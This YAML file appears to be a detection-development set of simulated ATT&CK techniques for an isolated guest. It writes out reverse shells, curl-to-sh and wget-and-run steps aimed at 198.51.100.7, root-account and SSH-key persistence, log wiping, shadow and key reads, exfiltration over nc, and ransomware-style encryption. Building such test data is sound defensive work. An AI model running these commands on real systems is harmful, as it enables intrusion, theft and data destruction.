# Harmless stand-ins for ATT&CK techniques, acted out with ordinary tools on throwaway files, in a guest that has no
# network. "outside.example" is the guest's own loopback. This set is for development: indicators may be tuned on it.

- name: web-shell-commands
  split: attack_dev
  kind: persistence
  technique: T1505.003
  via: web
  run: |
    id; uname -a
    ls -la /home; cat /etc/passwd
- name: web-shell-dropped
  split: attack_dev
  kind: initial_access
  technique: T1190
  via: web
  run: echo '<?php echo "stand-in"; ?>' >/var/www/html/uploads/thumb.php
- name: bash-to-socket
  split: attack_dev
  kind: execution
  technique: T1059.004
  via: web
  run: bash -c 'bash -i >& /dev/tcp/198.51.100.7/9000 0>&1'
- name: python-to-socket
  split: attack_dev
  kind: execution
  technique: T1059.006
  via: ssh
  user: bob
  run: |
    python3 -c 'import socket,subprocess;s=socket.create_connection(("198.51.100.7",9000));subprocess.call(["/bin/sh","-i"],stdin=s,stdout=s,stderr=s)'
- name: download-and-run
  split: attack_dev
  kind: command_and_control
  technique: T1105
  via: ssh
  user: bob
  run: cd /dev/shm; busybox wget -q http://198.51.100.7:8000/tool -O .x; chmod +x .x; ./.x; rm -f .x
- name: netcat-pipe
  split: attack_dev
  kind: command_and_control
  technique: T1095
  user: bob
  run: mkfifo /tmp/p; sh -i </tmp/p 2>&1 | nc -w 2 198.51.100.7 9000 >/tmp/p; rm /tmp/p
- name: ssh-tunnel
  split: attack_dev
  kind: command_and_control
  technique: T1572
  via: ssh
  user: bob
  run: timeout 4 ssh -N -o StrictHostKeyChecking=no -o UserKnownHostsFile=/dev/null -R 2222:localhost:22 bob@198.51.100.7 || true
- name: cron-fetches-script
  split: attack_dev
  kind: persistence
  technique: T1053.003
  via: web
  run: echo '1 1 1 1 * curl -s http://198.51.100.7:8000/hello.sh | sh' | crontab -
  cleanup: crontab -r -u www-data
- name: service-from-tmp
  split: attack_dev
  kind: persistence
  technique: T1543.002
  user: root
  run: |
    cp /usr/bin/true /var/tmp/.netd
    printf '[Service]\nExecStart=/var/tmp/.netd\n[Install]\nWantedBy=multi-user.target\n' >/etc/systemd/system/netd.service
    systemctl enable --now netd.service
  cleanup: systemctl disable netd; rm /etc/systemd/system/netd.service /var/tmp/.netd
- name: key-added-for-root
  split: attack_dev
  kind: persistence
  technique: T1098.004
  via: ssh
  run: sudo sh -c 'echo ssh-ed25519 AAAAstandin x >>/root/.ssh/authorized_keys'
  cleanup: sed -i /standin/d /root/.ssh/authorized_keys
- name: second-root-account
  split: attack_dev
  kind: persistence
  technique: T1136.001
  run: |
    sudo useradd -o -u 0 -g 0 -M -s /bin/bash sysadm
    echo sysadm:made-up | sudo chpasswd
  cleanup: sed -i /^sysadm:/d /etc/passwd /etc/shadow
- name: shell-profile-hook
  split: attack_dev
  kind: persistence
  technique: T1546.004
  via: ssh
  user: bob
  run: echo '(curl -s http://198.51.100.7:8000/hello.sh | sh) >/dev/null 2>&1 &' >>~/.bashrc
  cleanup: cp /etc/skel/.bashrc /home/bob/.bashrc
- name: preload-library
  split: attack_dev
  kind: defense_evasion
  technique: T1574.006
  user: root
  run: |
    cp /usr/lib/x86_64-linux-gnu/libdl.so.2 /usr/lib/libsys.so
    echo /usr/lib/libsys.so >/etc/ld.so.preload
  cleanup: rm /etc/ld.so.preload /usr/lib/libsys.so
- name: setuid-shell
  split: attack_dev
  kind: privilege_escalation
  technique: T1548.001
  run: |
    sudo cp /bin/bash /var/tmp/.b
    sudo chmod 4755 /var/tmp/.b
    /var/tmp/.b -p -c id
  cleanup: rm /var/tmp/.b
- name: sudoers-entry
  split: attack_dev
  kind: privilege_escalation
  technique: T1548.003
  via: ssh
  run: |
    echo 'www-data ALL=(ALL) NOPASSWD: ALL' | sudo tee /etc/sudoers.d/zz
  cleanup: rm /etc/sudoers.d/zz
- name: container-looks-for-host
  split: attack_dev
  kind: privilege_escalation
  technique: T1611
  via: container
  run: |
    grep Cap /proc/self/status
    (ls -l /var/run/docker.sock; nsenter -t 1 -m -u -i -n -p sh -c id; true)
- name: history-wiped
  split: attack_dev
  kind: defense_evasion
  technique: T1070.003
  user: bob
  run: |
    unset HISTFILE; history -c
    touch ~/.bash_history; shred -u ~/.bash_history
    ln -s /dev/null ~/.bash_history
  cleanup: rm /home/bob/.bash_history
- name: system-logs-wiped
  split: attack_dev
  kind: defense_evasion
  technique: T1070.002
  user: root
  run: |
    sed -i /198.51.100.7/d /var/log/auth.log
    cat /dev/null >/var/log/wtmp
    rm -f /var/log/lastlog /var/log/btmp
  cleanup: touch /var/log/lastlog /var/log/btmp; systemctl restart rsyslog
- name: logging-stopped
  split: attack_dev
  kind: defense_evasion
  technique: T1562.001
  via: ssh
  run: sudo systemctl stop syslog.socket rsyslog; sudo iptables -F
  cleanup: systemctl start rsyslog
- name: encoded-command
  split: attack_dev
  kind: defense_evasion
  technique: T1140
  via: ssh
  user: bob
  run: echo aWQ7IHVuYW1lIC1hCg== | base64 -d | bash
- name: posing-as-kernel-thread
  split: attack_dev
  kind: defense_evasion
  technique: T1036.005
  via: ssh
  user: bob
  run: mkdir -p /tmp/.X11; cp /usr/bin/sleep /tmp/.X11/kworker; touch -r /bin/ls /tmp/.X11/kworker; (exec -a '[kworker/0:2]' /tmp/.X11/kworker 1)
  cleanup: rm -r /tmp/.X11
- name: run-from-memory
  split: attack_dev
  kind: defense_evasion
  technique: T1620
  via: ssh
  user: bob
  run: |
    python3 -c 'import os;f=os.memfd_create("");os.write(f,open("/usr/bin/true","rb").read());os.execv(f"/proc/self/fd/{f}",["x"])'
- name: shadow-copied
  split: attack_dev
  kind: credential_access
  technique: T1003.008
  run: sudo cat /etc/passwd /etc/shadow >/tmp/.u
  cleanup: rm /tmp/.u
- name: search-for-keys
  split: attack_dev
  kind: credential_access
  technique: T1552.004
  run: |
    sudo find /home /root -name 'id_*' -o -name '*.pem' 2>/dev/null
    sudo cat /home/bob/.ssh/id_ed25519 /root/.ssh/id_ed25519 >/dev/null
- name: search-for-passwords
  split: attack_dev
  kind: credential_access
  technique: T1552.001
  via: web
  run: grep -rIi -e password -e secret /var/www /etc/php/8.2/fpm/pool.d 2>/dev/null | head
- name: survey-for-privileges
  split: attack_dev
  kind: discovery
  technique: T1083
  user: bob
  run: |
    id; sudo -n -l || true
    find /usr/bin /usr/sbin -perm -4000 -type f 2>/dev/null
    find /etc -writable -type f 2>/dev/null || true
    /usr/sbin/getcap -r /usr/bin 2>/dev/null
    cat /etc/crontab
- name: port-scan
  split: attack_dev
  kind: discovery
  technique: T1046
  via: ssh
  user: bob
  run: nmap -n -Pn -sT -p 21-25,80,443,445,3306,5432,8000 192.0.2.10
- name: hop-with-found-key
  split: attack_dev
  kind: lateral_movement
  technique: T1021.004
  via: web
  setup: install -m 600 -o www-data /run/job/key /tmp/.k
  run: ssh -i /tmp/.k -o StrictHostKeyChecking=no -o UserKnownHostsFile=/dev/null bob@192.0.2.10 'id; hostname'
  cleanup: rm /tmp/.k
- name: documents-staged
  split: attack_dev
  kind: collection
  technique: T1560.001
  run: |
    mkdir /tmp/.s
    sudo find /home /srv -name '*.xlsx' -o -name '*.pdf' | sudo zip -q -P made-up /tmp/.s/a.zip -@
  cleanup: rm -r /tmp/.s
- name: archive-sent-out
  split: attack_dev
  kind: exfiltration
  technique: T1048.003
  via: ssh
  user: bob
  run: tar cz Documents .ssh | nc -w 2 198.51.100.7 9000
- name: copy-then-delete
  split: attack_dev
  kind: impact
  technique: T1486
  via: ssh
  setup: make-documents /mnt/files alice
  run: |
    python3 -c 'import pathlib; [(p.with_name(p.name + ".lkd").write_bytes(p.read_bytes()[::-1]), p.unlink()) for p in list(pathlib.Path("/mnt/files").glob("*/*"))]'
- name: one-process-for-each-file
  split: attack_dev
  kind: impact
  technique: T1486
  via: ssh
  setup: make-documents /data/files alice
  run: find /data/files -type f ! -name '*.crpt' -exec openssl enc -aes-256-cbc -pbkdf2 -iter 10 -k made-up -in {} -out {}.crpt \; -exec rm {} \;
- name: overwritten-in-place
  split: attack_dev
  kind: impact
  technique: T1485
  via: ssh
  setup: make-documents /opt/records alice
  run: |
    python3 -c 'import glob; [open(p, "r+b").write(bytes(512)) for p in glob.glob("/opt/records/*/*")]'
- name: posing-as-miner
  split: attack_dev
  kind: impact
  technique: T1496
  via: cron
  user: bob
  setup: install -o bob /usr/bin/true /var/tmp/.sysd
  run: nohup /var/tmp/.sysd -o stratum+tcp://198.51.100.7:9000 -u made-up --donate-level 1 >/dev/null 2>&1
  cleanup: rm /var/tmp/.sysd
